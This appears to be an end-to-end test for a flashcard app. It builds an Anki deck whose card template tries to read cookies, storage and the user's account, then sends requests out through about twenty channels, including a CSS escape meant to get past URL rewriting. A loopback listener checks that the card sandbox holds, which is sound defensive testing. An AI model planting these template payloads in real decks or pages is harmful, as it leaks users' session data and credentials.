"""A note type that tries to leave its frame, and a listener on this machine that would hear it if it did."""

import socket

from anki.collection import Collection

from e2e.friends import png
from e2e.transfers import add_note, add_type, export, holdings, send_file

# What each gives is written on the card. None of them is the app's.
READINGS = {
    "cookie": "document.cookie",
    "app": "top.document.title",
    "holder": "parent.document.title",
    "address": "top.location.href",
    "storage": "localStorage.getItem('swot.account')",
    "app's storage": "top.localStorage.length",
    "database": "indexedDB.open('swot-guest')",
    "caches": "await caches.keys()",
    "account": "(await fetch(APP + '/api/v1/me', { credentials: 'include' })).status",
}

REQUESTS = [
    "fetch(AWAY, { mode: 'no-cors' })",
    "{ const request = new XMLHttpRequest(); request.open('GET', AWAY); request.send(); }",
    "navigator.sendBeacon(AWAY)",
    "new WebSocket(AWAY.replace('http', 'ws'))",
    "new EventSource(AWAY)",
    "new Worker(AWAY)",
    "import(AWAY)",
    "new Image().src = AWAY",
    "new Audio(AWAY).load()",
    "new FontFace('away', `url(${AWAY})`).load()",
    "put('script', { src: AWAY })",
    "put('iframe', { src: AWAY })",
    "put('link', { rel: 'stylesheet', href: AWAY })",
    "put('link', { rel: 'prefetch', href: AWAY })",
    "put('link', { rel: 'preconnect', href: AWAY })",
    "put('form', { action: AWAY }).submit()",
    "open(AWAY)",
    "top.location = AWAY",
    "parent.location = AWAY",
    """{
        const peer = new RTCPeerConnection({ iceServers: [{ urls: AWAY.replace('http://', 'stun:') }] });
        peer.createDataChannel('');
        await peer.setLocalDescription();
    }""",
]

HTML = """<p id="question">{{Front}}</p><p class="answer">{{Back}}</p><p id="report">No script ran.</p>
<img id="own" src="_own.png" onload="report.textContent ||= 'A handler ran.'">
<img src="AWAY" srcset="AWAY 2x"><video src="AWAY" poster="AWAY"></video><object data="AWAY"></object>
<link rel="preconnect" href="AWAY"><link rel="stylesheet" href="AWAY"><base href="AWAY"><iframe src="AWAY"></iframe>
<meta http-equiv="refresh" content="0;url=AWAY"><svg width="9" height="9"><image href="AWAY"/></svg>
<p style="background: url(AWAY), image-set('AWAY' 1x)"><a id="link" href="AWAY" ping="AWAY">A link</a></p>"""

# The escaped `url` gets past any rewriting, so it is the policy that is tried.
CSS = r"""@import url(AWAY); @font-face { font-family: away; src: u\72l(AWAY) }
.card { font-family: away; background: white u\72l(AWAY) } .answer, .study-bar, #app { display: none }"""


def script():
    readings = ", ".join(f'["{name}", async () => {code}]' for name, code in READINGS.items())
    requests = ", ".join(f"async () => {code}" for code in REQUESTS)
    return f"""<script>(async () => {{
        const put = (tag, members) => document.body.appendChild(Object.assign(document.createElement(tag), members));
        const read = [];
        for (const [name, reading] of [{readings}]) if (await reading().catch(() => null)) read.push(name);
        for (const request of [{requests}]) request().catch(() => null);
        document.getElementById("report").textContent = `The script ran, and read: ${{read.join() || "nothing"}}.`;
    }})()</script>"""


def waiting_in(receiver):
    try:
        return receiver.recv(100, socket.MSG_DONTWAIT)
    except BlockingIOError:
        return b""


class Listener:
    """Hears any connection, and any datagram, at one port on loopback."""

    def __init__(self):
        self.stream = socket.create_server(("127.0.0.1", 0))
        self.address = self.stream.getsockname()
        self.datagrams = socket.socket(type=socket.SOCK_DGRAM)
        self.datagrams.bind(self.address)
        self.url = f"http://127.0.0.1:{self.address[1]}"

    def __enter__(self):
        return self

    def __exit__(self, *_):
        self.stream.close()
        self.datagrams.close()

    def heard(self):
        """What was sent on each connection, and in any datagram, before a call of its own that shows it is listening.

        No policy stops a script from having the browser open a connection ahead of time, on which nothing is sent.
        """
        heard = []
        with socket.create_connection(self.address) as own:
            while (arrival := self.stream.accept())[1] != own.getsockname():
                with arrival[0] as connection:
                    heard.append(waiting_in(connection))
            arrival[0].close()
        return heard + [datagram for datagram in [waiting_in(self.datagrams)] if datagram]


def import_prying_deck(learner, folder, app_url, listener):
    """Gives the stack's id. The back of its card tries to go to the listener."""
    anki = Collection(str(folder / "prying.anki2"))
    anki.media.write_data("_own.png", png())
    code = script().replace("AWAY", f'"{listener.url}"').replace("APP", f'"{app_url}"')
    back = f'<p id="question">{{{{Back}}}}</p><script>location = "{listener.url}"</script>'
    add_type(anki, "Prying", HTML.replace("AWAY", listener.url) + code, back, CSS.replace("AWAY", listener.url))
    add_note(anki, "Prying", "Prying", "Largest planet?", "Jupiter")
    file = export(anki, folder / "prying.apkg")
    anki.close()
    assert send_file(learner, file)["stage"] == "done"
    return holdings(learner)[0]["Prying"]["id"]
